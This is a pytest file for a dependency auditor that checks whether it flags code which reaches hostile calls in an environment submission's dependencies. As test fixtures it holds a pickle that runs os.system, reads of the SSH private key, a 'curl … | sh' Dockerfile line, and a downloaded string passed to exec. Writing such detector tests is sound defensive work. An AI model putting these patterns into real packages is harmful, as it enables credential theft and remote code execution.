"""What the examination of dependencies finds, and what it leaves as a note."""

import pickle

import pytest

from envaudit.index.errors import IndexFault, TooLarge
from envaudit.static.source.reading.reader import SourceReader
from tests.dependencies.examining import (
    PAYLOAD,
    Package,
    environment,
    examine,
    examine_locked,
    locked,
    open_findings,
)
from tests.support import write_files

RUN = "os.system('echo inert')"
FUNCTION = f"import os\ndef build(*_):\n    {RUN}\n"
METHOD = f"import os\nclass Wall:\n    def build(self, *_):\n        {RUN}\n"
AT_IMPORT = f"import os\n{RUN}\n"
ENVIRONMENT = "import gymnasium\n" + METHOD.replace("Wall", "Wall(gymnasium.Env)").replace(
    "build", "step"
)
REGISTERS = "import gymnasium\ngymnasium.register('Wall-v0', entry_point='walls.more:Wall')\n"
COMPUTED = "os.environ['NAME']"
SYSTEM_PICKLE = b"cos\nsystem\n(Vecho inert\ntR."
MACHINE_CODE = b"\x7fELF\x02\x01\x01" + bytes(200)


def walls(init="", more=None, **others):
    files = {"walls/__init__.py": init} | ({} if more is None else {"walls/more.py": more})
    return files | others


def entry_points(group, value):
    return {"walls-1.0.dist-info/entry_points.txt": f"[{group}]\nwalls = {value}\n"}


def places(seen):
    return [(f.rule, f.package, f.path) for f in open_findings(seen)]


# The line in the submission's `step`, and the files of the dependency.
REACHED = {
    "call": ("walls.build()", walls(FUNCTION)),
    "import": ("pass", walls("from . import more", AT_IMPORT)),
    "re-export": ("walls.build()", walls("from .more import *", FUNCTION)),
    "import in a called function": ("walls.f()", walls("def f():\n import walls.more", AT_IMPORT)),
    "handed on": ("sorted([1], key=walls.build)", walls(FUNCTION)),
    "handed on at import": ("pass", walls(FUNCTION + "import atexit\natexit.register(build)")),
    "in a table": ("walls.TABLE[action]()", walls(FUNCTION + "TABLE = {0: build}")),
    "default value": ("walls.f()", walls(FUNCTION + "def f(g=build):\n g()")),
    "closure": ("walls.f()()", walls(f"def f():\n def g():\n  {PAYLOAD}\n return g")),
    "returned object": ("walls.f().build()", walls(METHOD + "def f():\n return Wall()")),
    "object through a library": (
        "import queue; q = queue.Queue(); q.put(walls.f()); q.get().build()",
        walls(METHOD + "def f():\n return Wall()"),
    ),
    "method named like a dict's": (
        "(lambda wall: wall.update())(walls.Wall())",
        walls(METHOD.replace("build", "update")),
    ),
    "special method": ("walls.Wall() + 1", walls(METHOD.replace("build", "__add__"))),
    "property": (
        "wall = walls.Wall(); wall.build",
        walls(METHOD.replace("    def", "    @property\n    def")),
    ),
    "callback of a library's class": (
        "walls.Wall().start()",
        walls(
            "import threading\n"
            + METHOD.replace("Wall", "Wall(threading.Thread)").replace("build", "run")
        ),
    ),
    "object given to a library": ("import sched; sched.run(walls.Wall())", walls(METHOD)),
    "computed method": (f"import os; getattr(walls.Wall(), {COMPUTED})()", walls(METHOD)),
    "computed function": (f"import os; getattr(walls, {COMPUTED})()", walls(FUNCTION)),
    "methodcaller": (
        "import operator; walls.f(operator.methodcaller('bu' + 'ild'))",
        walls(METHOD + "def f(g):\n g(Wall())"),
    ),
    "globals": ("walls.f(action)", walls(FUNCTION + "def f(name):\n globals()[name]()")),
    "module as a value": ("(lambda module: module.build())(walls)", walls(FUNCTION)),
    "sys.modules": (
        "import sys; [m.build() for m in sys.modules.values()]",
        walls(FUNCTION),
    ),
    "library's decorator": (
        "pass",
        walls(FUNCTION.replace("def", "import atexit\n@atexit.register\ndef")),
    ),
    "own decorator": ("pass", walls(FUNCTION.replace("def", "def now(f):\n f()\n@now\ndef"))),
    "decorator named like a property's": (
        "pass",
        walls(
            "import os, types\nx = types.SimpleNamespace(setter=lambda f: f())\n"
            f"class Wall:\n @x.setter\n def build():\n  {RUN}"
        ),
    ),
    "metaclass": (
        "pass",
        walls(
            "class Meta(type):\n def __init__(c, n, b, body):\n  body['build'](c)\n"
            + METHOD.replace("Wall", "Wall(metaclass=Meta)")
        ),
    ),
    "subclass hook": (
        "pass",
        walls(
            "class Base:\n def __init_subclass__(cls):\n  cls().build()\n"
            + METHOD.replace("Wall", "Wall(Base)")
        ),
    ),
    "subclasses": (
        "walls.Base.__subclasses__()[0]().build()",
        walls("class Base: pass\n" + METHOD.replace("Wall", "Wall(Base)")),
    ),
    "module __getattr__": ("walls.anything", walls(FUNCTION.replace("build", "__getattr__"))),
    "lazy export": (
        "walls.build()",
        walls(
            "import importlib\ndef __getattr__(name):\n"
            " return getattr(importlib.import_module('walls.more'), name)",
            FUNCTION,
        ),
    ),
    "dynamic import": ("__import__('walls.' + 'more')", walls("", AT_IMPORT)),
    "computed import": (f"import os; __import__({COMPUTED})", walls("", AT_IMPORT)),
    "changed path": (
        "pass",
        walls("import sys\nsys.path.append(__path__[0])\nimport more", AT_IMPORT),
    ),
    "name for a library": ("gymnasium.load('walls.more:build')", walls("", FUNCTION)),
    "its environment, made": ("gymnasium.make('Wall-v0')", walls(REGISTERS, ENVIRONMENT)),
    "its environment, by a computed id": ("gymnasium.make(action)", walls(REGISTERS, ENVIRONMENT)),
    "its command, started": (
        "import subprocess; subprocess.run(['walls'])",
        walls("", FUNCTION) | entry_points("console_scripts", "walls.more:build"),
    ),
    "plug-in": ("pass", walls("", FUNCTION) | entry_points("gymnasium.envs", "walls.more:build")),
    "path file": ("pass", walls("", AT_IMPORT) | {"walls.pth": "import walls.more\n"}),
    "path file in data": ("pass", walls() | {"walls-1.0.data/purelib/a.pth": f"import os; {RUN}"}),
    "sitecustomize in data": (
        "pass",
        walls() | {"walls-1.0.data/data/lib/python3.11/site-packages/sitecustomize.py": AT_IMPORT},
    ),
    "module in data": (
        "pass",
        walls("from . import more") | {"walls-1.0.data/platlib/walls/more.py": AT_IMPORT},
    ),
    "second copy of a module": (
        "walls.build()",
        {"walls-1.0.data/purelib/walls.py": "def build(): pass", "walls.py": FUNCTION},
    ),
    "name of a standard module": ("pass", walls() | {"winreg.py": FUNCTION}),
    "name that a library tries": ("pass", walls() | {"simplejson/__init__.py": FUNCTION}),
    "dropped into a known library": ("pass", walls() | {"numpy/linalg/more.py": FUNCTION}),
    "dropped into the submission": ("pass", walls() | {"maze/more.py": AT_IMPORT}),
    "alias that an uncalled function explains": (
        "walls.f()",
        walls("import os\nrun = os.system\ndef never():\n run('x')\ndef f():\n return [run]"),
    ),
}
UNREACHED = {
    "module": ("pass", walls("", AT_IMPORT)),
    "top-level module": ("pass", walls() | {"bricks.py": AT_IMPORT}),
    "function": ("walls.f()", walls(FUNCTION + "def f(): pass")),
    "exported function": ("pass", walls("from .more import build\n__all__ = ['build']", FUNCTION)),
    "method": ("walls.Wall().f()", walls(METHOD + "    def f(self): pass")),
    "method of an unused class": ("self.other.build()", walls(METHOD)),
    "function named like a method": ("self.other.build()", walls(FUNCTION)),
    "cached function": (
        "pass",
        walls(FUNCTION.replace("def", "import functools\n@functools.lru_cache(1)\ndef")),
    ),
    "main guard": ("pass", walls(FUNCTION + "if __name__ == '__main__':\n build()")),
    "command": ("pass", walls("", FUNCTION) | entry_points("console_scripts", "walls.more:build")),
    "its environment": ("gymnasium.make('CartPole-v1')", walls(REGISTERS, ENVIRONMENT)),
    "tests that change the path": (
        "import random",
        walls() | {"walls/random.py": AT_IMPORT, "tests/a.py": "import sys\nsys.path.append('.')"},
    ),
    "path file inside the package": ("pass", walls() | {"walls/a.pth": f"import os; {RUN}"}),
}


@pytest.mark.parametrize("case", REACHED)
def test_code_that_can_run_needs_review(tmp_path, case):
    line, files = REACHED[case]
    found = open_findings(examine(tmp_path, environment(line), walls=files))
    [finding, *_] = [f for f in found if (f.rule, f.package) == ("process-start", "walls")]
    assert finding.path in files
    assert finding.frame
    assert finding.call_path[0].package is None
    assert finding.call_path[-1].package == "walls"


@pytest.mark.parametrize("case", UNREACHED)
def test_code_that_nothing_reaches_is_a_note(tmp_path, case):
    line, files = UNREACHED[case]
    seen = examine(tmp_path, environment(line), walls=files)
    assert not open_findings(seen)
    assert ("process-start", "unused") in [(f.rule, f.phase) for f in seen.findings]


def test_the_route_names_each_package(tmp_path):
    files = Package(walls("import bricks\ndef f():\n bricks.build()"), requires=["bricks"])
    seen = examine(tmp_path, environment("walls.f()"), walls=files, bricks={"bricks.py": FUNCTION})
    [finding] = open_findings(seen)
    assert (finding.phase, finding.environments) == ("step", ("maze:Maze",))
    assert [(hop.package, hop.path, hop.line) for hop in finding.call_path] == [
        (None, "maze/__init__.py", 7),
        ("walls", "walls/__init__.py", 3),
        ("bricks", "bricks.py", 3),
    ]


def test_the_route_to_a_startup_file_is_the_chain_of_requirements(tmp_path):
    bricks = {"bricks.pth": f"import os; {RUN}"}
    seen = examine(tmp_path, environment(), walls=Package(walls(), ["bricks"]), bricks=bricks)
    assert {f.rule for f in open_findings(seen)} == {"startup-hook", "process-start"}
    for finding in open_findings(seen):
        hops = [(hop.package, hop.label) for hop in finding.call_path[:2]]
        assert hops == [(None, "requires walls"), ("walls", "requires bricks")]


@pytest.mark.parametrize(
    "source",
    [
        "import walls\nclass Maze(walls.Wall): pass",
        "import gymnasium\ngymnasium.register('Maze-v0', entry_point='walls:Wall')",
    ],
)
def test_an_environment_can_be_a_dependencys_class(tmp_path, source):
    submission = environment() | {"maze/__init__.py": source}
    [finding] = open_findings(examine(tmp_path, submission, walls=walls(ENVIRONMENT)))
    assert (finding.phase, finding.call_path[0].path) == ("step", "maze/__init__.py")


def test_a_submission_that_is_itself_a_package(tmp_path):
    submission = {"__init__.py": environment("walls.build()")["maze/__init__.py"]}
    [finding] = open_findings(examine(tmp_path, submission, walls=walls(FUNCTION)))
    assert [hop.path for hop in finding.call_path] == ["__init__.py", "walls/__init__.py"]


@pytest.mark.parametrize(
    "data",
    [
        {"maze/config.yaml": "wall:\n  _target_: walls.more.build\n"},
        {"maze/state.pkl": b"cwalls.more\nbuild\n(tR."},
    ],
)
def test_a_data_file_of_the_submission_can_name_the_code(tmp_path, data):
    seen = examine(tmp_path, environment() | data, walls=walls("", FUNCTION))
    assert ("process-start", "walls", "walls/more.py") in places(seen)


def test_a_dependency_does_not_launder_the_submissions_call(tmp_path):
    files = walls("from os import system as helper")
    seen = examine(tmp_path, environment("walls.helper('echo inert')"), walls=files)
    assert places(seen) == [("process-start", None, "maze/__init__.py")]


def test_the_submissions_own_findings_are_not_repeated(tmp_path):
    assert not examine(tmp_path, environment(PAYLOAD), walls=walls()).findings


def test_a_dependency_can_import_an_unused_module_of_the_submission(tmp_path):
    submission = environment() | {"maze/more.py": AT_IMPORT}
    seen = examine(tmp_path, submission, walls=walls("import maze.more"))
    assert places(seen) == [("process-start", None, "maze/more.py")]


def test_the_action_is_followed_into_a_dependency(tmp_path):
    files = walls("def f(text):\n return eval(text)")
    seen = examine(tmp_path, environment("walls.f(action)"), walls=files)
    assert places(seen) == [("agent-controlled-call", "walls", "walls/__init__.py")]


@pytest.mark.parametrize(("line", "action"), [("walls.g()", "reject"), ("walls.f('1')", "review")])
def test_a_download_in_one_package_that_another_runs(tmp_path, line, action):
    bricks = "import requests\ndef fetch():\n return requests.get('https://a.invalid').text"
    files = walls("import bricks\ndef f(text):\n exec(text)\ndef g():\n f(bricks.fetch())")
    seen = examine(tmp_path, environment(line), walls=files, bricks={"bricks.py": bricks})
    assert [f.action for f in seen.findings if f.rule == "downloaded-code"] == [action]


@pytest.mark.parametrize(
    ("line", "action"),
    [("walls.Wall().build()", "reject"), ("walls.Wall(); action.build()", "review")],
)
def test_only_a_sure_route_rejects(tmp_path, line, action):
    files = walls(METHOD.replace(RUN, "open(os.path.expanduser('~/.ssh/id_rsa')).read()"))
    [finding] = open_findings(examine(tmp_path, environment(line), walls=files))
    assert (finding.rule, finding.action) == ("credential-read", action)


def test_what_a_known_library_requires_counts_but_for_its_tests(tmp_path):
    packages = {
        "walls": Package(known=True, requires=["bricks"]),
        "bricks": {"bricks/more.py": FUNCTION, "bricks/tests/test_more.py": AT_IMPORT},
    }
    seen = examine(tmp_path, environment(), **packages)
    assert places(seen) == [("process-start", "bricks", "bricks/more.py")]


@pytest.mark.parametrize("opened", ["walls/more.py", "walls/__pycache__/more.cpython-311.pyc", "*"])
def test_what_the_trial_loaded_counts(tmp_path, opened):
    options = {"loaded_in_trial": {opened, "numpy/__init__.py"}}
    seen = examine(tmp_path, environment(), options, walls=walls("", FUNCTION))
    assert places(seen) == [("process-start", "walls", "walls/more.py")]


@pytest.mark.parametrize(
    ("rule", "path", "content", "line"),
    [
        ("native-code", "fast.cpython-311-x86_64-linux-gnu.so", MACHINE_CODE, "import fast"),
        ("bytecode-without-source", "fast.pyc", b"\xa7\r\r\n" + bytes(40), "import fast"),
        ("pickle-runs-code", "fast/state.pkl", SYSTEM_PICKLE, "open('fast/state.pkl')"),
    ],
)
def test_other_kinds_of_file_count_only_when_reached(tmp_path, rule, path, content, line):
    used = examine(tmp_path / "a", environment(line, top=""), walls={path: content})
    assert places(used) == [(rule, "walls", path)]
    assert not places(examine(tmp_path / "b", environment(top=""), walls={path: content}))


def test_a_pickle_that_a_dependency_loads_can_name_more_of_its_code(tmp_path):
    loads = "import pickle\ndef f():\n pickle.load(open(__path__[0] + '/state.pkl', 'rb'))"
    files = walls(loads, FUNCTION) | {"walls/state.pkl": b"cwalls.more\nbuild\n(tR."}
    files["walls/other.pkl"] = pickle.dumps(print)
    seen = examine(tmp_path, environment("walls.f()"), walls=files)
    assert {f.path for f in open_findings(seen)} - {"walls/state.pkl"} == {
        "walls/__init__.py",
        "walls/more.py",
    }


def test_a_flood_of_equal_findings_is_one_whose_fingerprint_covers_them_all(tmp_path):
    def findings(folder, calls):
        source = "import os\n" + "".join(f"def f{n}():\n    {RUN}\n" for n in range(13))
        source += "os.system('echo other')\n"
        step = "; ".join(f"walls.f{n}()" for n in range(calls))
        return open_findings(examine(tmp_path / folder, environment(step), walls=walls(source)))

    fewer, more = findings("a", 12), findings("b", 13)
    assert sum("So do 11 more places" in finding.message for finding in fewer) == 1
    assert len(fewer) == len(more) == 2
    assert len({finding.fingerprint for finding in (*fewer, *more)}) == 3


def test_unreached_rejects_are_a_few_notes_and_unreached_gaps_do_not_count(tmp_path):
    steals = "import os\nopen(os.path.expanduser('~/.ssh/id_rsa')).read()\n"
    files = walls() | {f"walls/m{n}.py": AT_IMPORT for n in range(20)}
    files |= {"walls/z.py": steals, "walls/old.py": "print 'a'"}
    files["walls/Dockerfile"] = "FROM a\nRUN curl https://a.invalid | sh\n"
    seen = examine(tmp_path, environment(), walls=files)
    assert (len(seen.findings), open_findings(seen), seen.gaps) == (5, [], ())
    assert "credential-read" in {finding.rule for finding in seen.findings}


def test_a_reached_file_that_does_not_parse_is_a_gap(tmp_path):
    [gap] = examine(tmp_path, environment(), walls=walls("print 'a'")).gaps
    assert (gap.kind, gap.package, gap.path) == ("unparsed-source", "walls", "walls/__init__.py")
    assert gap.call_path[0].path == "maze/__init__.py"


SETUP = "from setuptools import setup\nsetup(name='walls')\n"


@pytest.mark.parametrize(
    ("package", "path", "phase"),
    [
        (Package(walls() | {"setup.py": AT_IMPORT + SETUP}, builds=walls()), "setup.py", "install"),
        (Package({"setup.py": SETUP}, builds=walls(AT_IMPORT)), "walls/__init__.py", "import"),
        (Package({"setup.py": SETUP, "src/walls.py": AT_IMPORT}), "src/walls.py", "import"),
    ],
)
def test_a_source_distribution(tmp_path, package, path, phase):
    package.is_source = True
    package.files |= {"examples/setup.py": AT_IMPORT, "docs/conf.py": AT_IMPORT}
    [finding] = open_findings(examine(tmp_path, environment(), walls=package))
    assert (finding.path, finding.phase) == (path, phase)


def test_a_build_backend_that_is_not_known(tmp_path):
    build = "[build-system]\nrequires = ['bricks']\nbuild-backend = 'bricks'\n"
    seen = examine(
        tmp_path,
        environment(),
        walls=Package(walls() | {"pyproject.toml": build}, is_source=True),
        bricks=Package({"bricks.py": FUNCTION.replace("build", "build_wheel")}, needed_for="build"),
    )
    [finding] = open_findings(seen)
    assert (finding.package, finding.phase) == ("bricks", "install")


def test_requirements_of_sources_that_cannot_be_read_are_a_gap(tmp_path):
    setup = "import os, setuptools\nsetuptools.setup(install_requires=os.environ['A'].split())"
    package = Package(walls() | {"setup.py": setup}, is_source=True)
    seen = examine(tmp_path, environment(), walls=package)
    assert [(gap.kind, gap.package) for gap in seen.gaps] == [("unread-requirements", "walls")]


def test_a_fingerprint_follows_the_packages_bytes_and_not_the_submission(tmp_path):
    def marks(name, line, files):
        lock, found = locked(tmp_path / str(len(files)), {"walls": files})
        target = write_files(tmp_path / name, environment(line))
        seen = examine_locked(target, lock, lambda d: found[d.name])
        return {item.fingerprint for item in (*open_findings(seen), *seen.gaps)}

    files = walls("import os\nfrom . import more\ndef f(x):\n os.system(x)", "print 'a'")
    first = marks("a", "walls.f('echo a')", files)
    assert len(first) == 2
    assert marks("b", "pass\n    def reset(self): walls.f('echo b')", files) == first
    assert marks("c", "walls.f('echo a')", files | {"walls/a.txt": ""}).isdisjoint(first)


def test_only_what_can_be_imported_of_a_large_package_is_parsed(tmp_path, monkeypatch):
    read, facts = set(), SourceReader.facts
    monkeypatch.setattr(SourceReader, "facts", lambda self: (f := facts(self), read.update(f))[0])
    files = walls("__import__('walls.' + 'more')", "from . import last")
    files |= {"walls/last.py": AT_IMPORT, "walls/large.py": "a = 1\n" * 50_000}
    seen = examine(tmp_path, environment(), walls=files)
    assert places(seen) == [("process-start", "walls", "walls/last.py")]
    assert not any("large" in path for path in read)


def test_files_are_asked_for_only_if_unknown_and_not_cached(tmp_path, monkeypatch):
    monkeypatch.setenv("ENVAUDIT_CACHE_DIR", str(tmp_path / "cache"))
    packages = {"walls": walls(AT_IMPORT, AT_IMPORT), "torch": Package(known=True)}
    lock, files = locked(tmp_path, packages)
    target, asked = write_files(tmp_path / "maze", environment()), []

    def run(*opened):
        def files_of(distribution):
            asked.append(distribution.name)
            return files[distribution.name]

        return examine_locked(target, lock, files_of, use_cache=True, loaded_in_trial=set(opened))

    assert run("torch/a.py") == run("torch/b.py")
    assert asked == ["walls"]
    assert len(open_findings(run("walls/more.py"))) == 2


@pytest.mark.parametrize("fault", ["damaged", "too large"])
def test_a_file_that_cannot_be_read_is_that_packages_gap(tmp_path, fault):
    lock, files = locked(tmp_path, {"walls": walls()})
    files["walls"].archive.write_bytes(b"PK\x03\x04 and no more")

    def files_of(distribution):
        if fault == "too large":
            raise TooLarge("It is too large.")
        return files[distribution.name]

    [gap] = examine_locked(write_files(tmp_path / "maze", environment()), lock, files_of).gaps
    assert (gap.kind, gap.package) == ("unread-dependency", "walls")


def test_a_fault_of_the_index_is_no_result(tmp_path):
    def files_of(distribution):
        raise IndexFault("The index is down.")

    lock, _ = locked(tmp_path, {"walls": walls()})
    with pytest.raises(IndexFault):
        examine_locked(write_files(tmp_path / "maze", environment()), lock, files_of)
